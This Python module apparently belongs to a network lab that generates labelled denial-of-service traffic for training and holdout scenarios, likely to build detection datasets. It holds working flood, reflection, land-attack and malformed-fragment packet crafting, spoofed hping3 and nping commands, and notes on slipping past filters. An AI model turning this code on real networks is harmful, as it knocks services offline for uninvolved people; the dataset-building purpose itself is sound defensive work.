"""Denial of service by packets: floods, reflection, land and bad fragments."""

import socket
from collections.abc import Callable, Iterable
from dataclasses import dataclass
from itertools import chain

from lab.catalogue import scenario
from lab.clients import packets
from lab.clients.packets import LINUX_SYN_OPTIONS, Flag
from lab.clients.sockets import Endpoint
from lab.network import Host
from lab.scenarios.staging import stage
from lab.scene import Attack, Scene
from lab.servers.simple import open_ports, sink

MAX_FLOOD_BYTES = 8_000_000
AMPLIFIERS = ((53, 123, 1900, 11211, 161), (389, 19, 3702))


@dataclass
class Flood:
    """The choices that all floods share."""

    scene: Scene
    attacker: Host
    victim: Host
    port: int
    rate: float
    count: int
    fixed_port: int | None

    @classmethod
    def draw(cls, scene: Scene, sources: int, size: int = 0, one_flow: bool = False) -> "Flood":
        dice = scene.dice
        scene.far_side = None
        attacker, victim = scene.client(sources, scattered=dice.chance(0.8)), scene.server()
        if sources > 1 or dice.chance(0.5):
            attacker.silence()
        if dice.chance(0.25):
            victim.silence()
        rate = dice.scale(*scene.by_split((250, 40_000), (300, 20_000)))
        count = min(max(rate * dice.uniform(4, 20), 1500), 16_000, MAX_FLOOD_BYTES / (size + 60))
        port = scene.port(dice.choice(scene.by_split([80, 443, 22, 53], [80, 25, 3389, 123])))
        fixed = dice.randrange(1024, 65536) if one_flow else None
        return cls(scene, attacker, victim, port, rate, int(count), fixed)

    @property
    def target(self) -> Endpoint:
        return self.victim.address, self.port

    def source(self) -> Endpoint:
        dice = self.scene.dice
        return dice.choice(self.attacker.addresses), self.fixed_port or dice.randrange(1024, 65536)

    def begin(self) -> None:
        stage(self.scene, "dos", self.attacker, self.victim, self.count / self.rate)

    def send(self, make: Callable[[int], Iterable[bytes]]) -> None:
        ready = list(chain.from_iterable(map(make, range(self.count))))
        self.begin()
        with self.attacker.entered():
            packets.send(ready, self.rate, self.scene.dice if self.scene.holdout else None)

    def hping3(self, options: str) -> None:
        ports = f"-p {self.port}" + (f" -k -s {self.fixed_port}" if self.fixed_port else "")
        speed = f"-c {self.count} -i u{max(1e6 / self.rate, 100):.0f}"
        way = f"-I eth0 -a {self.attacker.address} {self.victim.address}"
        self.begin()
        self.attacker.run(f"hping3 -q -n {options} {ports} {speed} {way}", ok=(0, 1), says="trans")

    def nping(self, options: str) -> None:
        ports = "" if "--icmp" in options else f"-p {self.port}"
        speed = f"-c {self.count} --delay 0"  # With any delay it sends some 100 a second.
        way = f"--send-ip -e eth0 -S {self.attacker.address} {self.victim.address}"
        self.begin()
        self.attacker.run(f"nping -H -N {options} {ports} {speed} {way}", says="Nping done")


def shape(scene: Scene, size: int = 0) -> tuple[Flood, str]:
    """Cycles through the tools, through one source and many, and one five-tuple and many."""
    tool, sources, one_flow = scene.cycle(
        scene.by_split(
            [
                ("own", 8000, False),
                ("hping3", 1, False),
                ("own", 1, True),
                ("own", scene.dice.size(5, 200), False),
                ("own", 1, False),
                ("hping3", 1, True),
                ("own", scene.dice.size(3, 100), True),
            ],
            [("nping", 1, True), ("own", 2500, False), ("own", 12, True)],
        )
    )
    scene.v6 &= tool == "own"
    return Flood.draw(scene, sources, size, one_flow), tool


def payloads(scene: Scene, size: int) -> Callable[[], bytes]:
    """Constant, random, or random in length too."""
    dice = scene.dice
    constant = dice.choice([bytes(size), b"A" * size, dice.randbytes(size)])
    makers: list[Callable[[], bytes]] = [
        lambda: constant,
        lambda: constant,
        lambda: dice.randbytes(size),
        lambda: dice.randbytes(dice.randint(size // 4, size)),
    ]
    return dice.choice(makers)


def tcp_flood(scene: Scene, flags: Flag, size: int, options: bytes = b"") -> None:
    flood, tool = shape(scene, size)
    if scene.dice.chance(0.75):
        open_ports(flood.victim, [flood.port])
        flood.victim.tune("ipv4/tcp_syncookies", int(scene.dice.chance(0.7)))
    names = [str(flag.name).lower() for flag in flags]
    if tool == "hping3":
        flood.hping3(" ".join(f"--{name}".replace("psh", "push") for name in names) + f" -d {size}")
    elif tool == "nping":
        flood.nping(f"--tcp --flags {','.join(names)} --data-length {size}")
    else:
        data, dice = payloads(scene, size), scene.dice
        flood.send(
            lambda _: [packets.tcp(flood.source(), flood.target, flags, dice, data(), options)]
        )


@scenario(train=11, holdout=3)
def syn_flood(scene: Scene) -> None:
    size = scene.dice.choice([0, 0, 0, 120])
    tcp_flood(scene, Flag.SYN, size, scene.dice.choice([b"", LINUX_SYN_OPTIONS]))


@scenario(train=7, holdout=2)
def ack_flood(scene: Scene) -> None:
    tcp_flood(scene, Flag.ACK, scene.dice.choice([0, 0, scene.dice.size(20, 1200)]))


@scenario(train=5, holdout=1)
def flag_flood(scene: Scene) -> None:
    mixes = [
        Flag.RST,
        Flag.FIN,
        Flag.PSH | Flag.ACK,
        Flag.FIN | Flag.PSH | Flag.URG,
        Flag.RST | Flag.ACK,
    ]
    flags = scene.by_split(scene.cycle(mixes), Flag.FIN | Flag.ACK)
    tcp_flood(scene, flags, scene.dice.size(20, 800) if flags == Flag.PSH | Flag.ACK else 0)


@scenario(train=12, holdout=3)
def udp_flood(scene: Scene) -> None:
    dice = scene.dice
    size = dice.choice([0, dice.size(8, 200), dice.size(200, 1400), dice.randint(500, 1400)])
    flood, tool = shape(scene, size)
    if dice.chance(0.4) and flood.port != 53:
        sink(flood.victim, flood.port)
    if tool == "hping3":
        flood.hping3(f"--udp -d {size}")
    elif tool == "nping":
        flood.nping(f"--udp --data-length {size}")
    else:
        data = payloads(scene, size)
        # From one source, a spray of ports with little in each packet would be a scan.
        spray = not flood.fixed_port and (size > 200 or len(flood.attacker.addresses) > 1)
        ports = range(1024, 65536) if spray and dice.chance(0.5) else [flood.port]
        address = flood.victim.address
        flood.send(
            lambda _: packets.udp(flood.source(), (address, dice.choice(ports)), data(), dice)
        )


@scenario(train=8)
def thin_flood(scene: Scene) -> None:
    """A few bots with a socket each, none of them faster than a telephone call or a camera."""
    dice = scene.dice
    size = dice.size(32, 1400)
    flood = Flood.draw(scene, dice.size(4, 30), size, one_flow=True)
    flood.rate = dice.scale(450, 1500)
    flood.count = int(flood.rate * dice.uniform(8, 14))
    if scene.variant % 2:
        sink(flood.victim, flood.port)
    data = payloads(scene, size)
    flood.send(lambda _: packets.udp(flood.source(), flood.target, data(), dice))


@scenario(train=12)
def odd_flood(scene: Scene) -> None:
    """Floods that slip past filters for the usual ones: other protocols, flags and ports."""
    dice = scene.dice
    kind = scene.cycle(["protocols", "one protocol", "unreachable", "flags", "ports", "answers"])
    size = dice.size(200, 1200) if "protocol" in kind else 0
    # A source that comes back to many ports is a scanner, so that kind has new ones throughout.
    sources = 20_000 if kind == "ports" else dice.size(30, 5000) if scene.variant < 6 else 1
    flood = Flood.draw(scene, sources)
    victim, data = flood.victim.address, payloads(scene, size)
    only = dice.choice([socket.IPPROTO_GRE, socket.IPPROTO_ESP])

    def make(_: int) -> Iterable[bytes]:
        source = flood.source()
        if "protocol" in kind:
            protocol = dice.randrange(61, 132) if kind == "protocols" else only
            return [packets.ip(source[0], victim, protocol, data())]
        if kind == "unreachable":
            quoted = next(packets.udp(flood.target, source, b"", dice))
            return [packets.unreachable(source[0], victim, quoted)]
        flags = {"flags": Flag(dice.randrange(64)), "answers": Flag.SYN | Flag.ACK}
        port = dice.randrange(1, 65536) if kind == "ports" else flood.port
        return [packets.tcp(source, (victim, port), flags.get(kind, Flag.SYN), dice)]

    flood.send(make)


@scenario(train=7, holdout=2)
def icmp_flood(scene: Scene) -> None:
    dice = scene.dice
    size = dice.choice([0, 56, dice.size(100, 1400)])
    flood, tool = shape(scene, size)
    if tool == "hping3":
        flood.hping3(f"--icmp -d {size}")
    elif tool == "nping":
        flood.nping(f"--icmp --data-length {size}")
    else:
        data, victim = payloads(scene, size), flood.victim.address

        def ping(number: int) -> Iterable[bytes]:
            source, ident = flood.source()
            return packets.echo(source, victim, ident, number, data(), dice)

        flood.send(ping)


@scenario(train=8, holdout=3)
def reflection(scene: Scene) -> None:
    """What reaches the victim: answers from many servers to questions that it never asked."""
    dice = scene.dice
    kind = scene.cycle(["udp", "tcp", "udp", "icmp", "udp"])
    size = dice.size(300, 4000) if kind == "udp" else 64
    flood = Flood.draw(scene, dice.size(20, 3000), size, one_flow=dice.chance(0.4))
    victim, data = flood.victim.address, payloads(scene, size)
    service = dice.choice(scene.by_split(*AMPLIFIERS) if kind == "udp" else (80, 443))

    def answer(number: int) -> Iterable[bytes]:
        reflector, port = flood.source()
        if kind == "udp":
            return packets.udp((reflector, service), (victim, port), data(), dice)
        if kind == "tcp":
            return [packets.tcp((reflector, service), (victim, port), Flag.SYN | Flag.ACK, dice)]
        return packets.echo(reflector, victim, port, number, data(), dice, reply=True)

    flood.send(answer)


@scenario(train=3, holdout=1)
def land(scene: Scene) -> None:
    dice = scene.dice
    scene.v6 &= not scene.holdout
    sender, victim = scene.client(), scene.server()
    end = victim.address, dice.choice([22, 80, 139, dice.randrange(1024, 20000)])
    count = scene.cycle([dice.randint(10, 30), dice.size(50, 3000)])
    rate = max(dice.scale(1, 1000), count / 20)
    scene.attacks.append(Attack("dos", victim.networks, victim.networks))
    if scene.holdout:
        options = f"--tcp --send-ip -e eth0 -S {end[0]} -g {end[1]} -p {end[1]} -c {count}"
        sender.run(f"nping -N {options} --rate {rate:.0f} {end[0]}", says="Nping done")
    else:
        with sender.entered():
            packets.send((packets.tcp(end, end, Flag.SYN, dice) for _ in range(count)), rate)


@scenario(train=7, holdout=2)
def bad_fragments(scene: Scene) -> None:
    dice = scene.dice
    kind = scene.cycle(["overlap", "oversize", "unfinished", "headless", "flood"])
    size = dice.size(3000, 20_000) if kind == "flood" else 1400
    flood = Flood.draw(scene, 1 if scene.variant < 5 else dice.size(5, 500), size)
    victim = flood.victim.address
    icmp = socket.IPPROTO_ICMPV6 if scene.v6 else socket.IPPROTO_ICMP
    if kind in ("overlap", "oversize"):
        flood.count = dice.size(10, 400 if kind == "overlap" else 60)
        flood.rate = dice.scale(30, 2000)
    first = 8 * dice.randint(*scene.by_split((4, 12), (13, 100)))
    # Each piece is an offset, a length, and whether more are said to follow.
    pieces = {
        "overlap": [(0, first + 8, True), (first - 16, 8, False)],
        "oversize": [(at, 1448, at < 65160) for at in range(0, 65536, 1448)],
        "unfinished": [(0, first, True)],
        "headless": [(1448, 1400, dice.chance(0.5))],
    }

    def datagram(number: int) -> Iterable[bytes]:
        source = flood.source()
        if kind == "flood":
            return packets.udp(source, flood.target, bytes(size), dice)
        if kind == "oversize":
            protocol, header = icmp, bytes([128 if scene.v6 else 8]) + bytes(7)
        else:
            protocol = socket.IPPROTO_UDP
            header = source[1].to_bytes(2) + flood.port.to_bytes(2) + (first + 24).to_bytes(2)
        return [
            packets.fragment(
                source[0], victim, protocol, header.ljust(length, b"\0"), number + 1, at, more
            )
            for at, length, more in pieces[kind]
        ]

    flood.send(datagram)
